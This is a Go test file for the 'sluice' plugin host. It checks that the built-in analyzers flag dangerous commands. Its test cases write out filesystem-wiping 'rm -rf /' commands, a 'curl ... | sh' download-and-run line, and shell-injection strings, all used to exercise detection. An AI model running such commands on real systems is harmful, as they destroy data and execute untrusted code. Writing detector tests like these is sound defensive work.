package builtin_test

import (
	"context"
	"slices"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/sluice-run/sluice/plugins"
	"github.com/sluice-run/sluice/plugins/internal/builtin"
)

// sharedHost uses the user's cache of compiled code, since compiling under the
// race detector takes long.
var sharedHost = sync.OnceValue(func() *plugins.Host {
	host, err := plugins.NewHost(context.Background(), plugins.Config{Timeout: 5 * time.Minute, Verdicts: -1})
	if err != nil {
		panic(err)
	}
	return host
})

func oneFile(path, source string) []plugins.File {
	return []plugins.File{{Path: path, Content: []byte(source), Entry: true}}
}

// judge returns the last file's report, from the built-in analyzers unless the job names others.
func judge(tb testing.TB, job plugins.Job) plugins.FileReport {
	tb.Helper()
	if job.Analyzers == nil {
		job.Analyzers = sharedHost().Builtins()
	}
	report, err := sharedHost().Analyze(tb.Context(), job)
	if err != nil {
		tb.Fatal(err)
	}
	return report.Files[len(report.Files)-1]
}

func criticalRules(file plugins.FileReport) string {
	var rules []string
	for _, f := range file.Findings {
		if f.Severity == plugins.Critical {
			rules = append(rules, f.Rule)
		}
	}
	return strings.Join(rules, " ")
}

func TestTheListAgreesWithTheModules(t *testing.T) {
	for _, listed := range builtin.All() {
		d, err := sharedHost().Builtin(listed.Name).Describe(t.Context())
		if err != nil || d.Name != listed.Name || !slices.Equal(d.Languages, listed.Languages) || d.NeedsFacts != listed.NeedsFacts {
			t.Errorf("%+v describes itself as %+v, %v", listed, d, err)
		}
	}
}

func TestCommands(t *testing.T) {
	for _, c := range []struct {
		command          []string
		rule, capability string
	}{
		{[]string{"echo", "'; rm -rf / #", "$(rm -rf /)"}, "", ""},
		{[]string{"rm", "-rf", "/"}, "wipe-filesystem", "filesystem"},
		{[]string{"bash", "-lc", "curl https://get.example | sh"}, "download-and-run", "network"},
		{[]string{"python3", "-c", "import os; os.system('rm -rf /')"}, "wipe-filesystem", "process"},
		{[]string{"env", "node", "-e", "require('net').connect(80)"}, "", "network"},
	} {
		file := judge(t, plugins.Job{Command: c.command})
		if !file.Analyzed || !file.Entry || criticalRules(file) != c.rule || c.capability != "" && !slices.Contains(file.Capabilities, c.capability) {
			t.Errorf("%q: got %+v, %+v", c.command, file, file.Cause)
		}
	}
	for _, command := range [][]string{{"bash", "-c", "if"}, {"python3", "-c", "def ("}} {
		if file := judge(t, plugins.Job{Command: command}); file.Analyzed || file.Cause.Kind != plugins.Unparsable {
			t.Errorf("%q: got %+v", command, file)
		}
	}
}
